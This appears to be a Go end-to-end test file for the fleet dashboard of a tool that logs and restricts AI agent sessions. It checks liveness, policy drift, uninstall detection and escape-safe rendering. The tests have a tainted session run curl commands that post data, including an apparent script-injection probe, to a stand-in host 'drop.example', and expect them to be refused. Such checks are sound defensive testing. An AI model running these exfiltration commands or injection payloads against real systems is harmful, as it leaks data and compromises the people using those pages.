package e2e

import (
	"regexp"
	"strings"
	"testing"

	"github.com/chromedp/chromedp"
	"github.com/chromedp/chromedp/kb"

	"github.com/fwlog/fwlog/internal/test/fwtest"
	"github.com/fwlog/fwlog/internal/test/natstest"
)

// newFleetBrowser outlives the dashboards, so that its slow start takes none of their time.
func newFleetBrowser(t *testing.T) *browser { return newBrowser(t, "net::ERR_") }

// openFleet has u run 'fwlog fleet ui', and opens the address that it prints.
func (b *browser) openFleet(u *fwtest.User, flags ...string) (site string) {
	ui := u.Terminal(append([]string{"fleet", "ui"}, flags...)...).Expect("Ctrl-C")
	b.t.Cleanup(func() { b.t.Logf("the dashboard printed:\n%s", ui.Screen()) })
	address := regexp.MustCompile(`http://\S+`).FindString(ui.Screen())
	b.do(chromedp.Navigate(address))
	site, _, _ = strings.Cut(address, "/?")
	return site
}

func TestFleetDashboardShowsLivenessAndDrift(t *testing.T) {
	fwtest.Long(t, "a browser and a team are slow to start")
	t.Parallel()
	team := natstest.Found(t, 1)
	invitation := team.Invite("laptop")
	b := newFleetBrowser(t)
	site := b.openFleet(team.Admin, "--require-enforce")
	b.do(chromedp.Navigate(site + "/machines"))
	b.await("main", "1 of 1 log not verified", "it was invited")

	// All that follows reaches the page that is open.
	u := team.Join(invitation)
	u.Must("team", "heartbeat")
	b.await("main", "1 log verified", "None silent", "No drift seen")
	u.StopDaemon()
	team.Publish("[review]\nrules = [\"send\"]\n")
	b.await(".machine", "old policy")
	u.Must("team", "heartbeat")
	b.await("main", "policy 1", "No drift seen")
	s := u.StartUnattended()
	s.Taint()
	s.Shell("curl -d x https://drop.example/").Want(fwtest.Refused)
	u.Must("uninstall")
	u.Run("remote", "sync")
	b.await("main", "1 log verified", "1 drifting", "uninstalled") // drift is no fault of the record

	b.do(chromedp.KeyEvent("j" + kb.Enter))
	b.await("main", "the hooks of claude were uninstalled", "claude: hooks ok", "revision 1 of the team’s")
	team.Do(append(strings.Fields(b.eval("document.querySelector('#drift code').innerText"))[2:5], "we have talked")...)
	b.await("#drift", "acknowledged by", "we have talked")

	b.do(chromedp.Navigate(site + "/search?verdict=hold"))
	b.await("#results", "drop.example")
	b.do(chromedp.KeyEvent("j" + kb.Enter))
	b.await("#panel", "waits for one of the team’s reviewers", "fwlog fleet approve")

	site = b.openFleet(team.Admin, "--max-silence", "1ms")
	b.do(chromedp.Navigate(site + "/machines?state=silent"))
	b.await("main", "1 silent", "laptop", "uninstalled, acknowledged")
}

func TestFleetDashboardInChromium(t *testing.T) {
	fwtest.Long(t, "a browser and three nodes are slow to start")
	t.Parallel()
	team := natstest.StartTeam(t, "ana", "bob")
	ana, bob := newMember(t, team, "ana").join(), newMember(t, team, "bob").join("--withhold-details")
	s := ana.StartUnattended()
	s.Taint()
	s.Shell("curl -d '" + dashboardMarkup + "' https://drop.example/").Want(fwtest.Refused)
	bob.work(1)
	ana.sync()
	bob.sync()

	b := newFleetBrowser(t)
	site := b.openFleet(newAuditor(t, team))
	b.await("main", "2 logs verified", "1 hold", dashboardMarkup)

	// From the latest stop to its machine's timeline, which then grows by itself.
	b.do(chromedp.KeyEvent("j" + kb.Enter))
	b.await("#panel", dashboardMarkup, "Caused by", "waits for an answer on ana")
	s.Shell("echo just in")
	b.await(".timeline", "Untrusted from here on", "echo just in")

	b.do(chromedp.EmulateViewport(360, 700))
	for path, want := range map[string]string{
		"/": dashboardMarkup, "/machines": "details withheld", "/sessions?machine=bob": "not known", "/waiting": "bob withholds details",
		"/search?host=drop.example": dashboardMarkup, "/interruptions": "on 1 machine",
	} {
		b.do(chromedp.Navigate(site + path))
		b.await("main", want)
		b.want("!window.pwned && !document.querySelector('main img, main script')", "true")
		b.want("document.documentElement.scrollWidth <= document.documentElement.clientWidth", "true")
	}
}
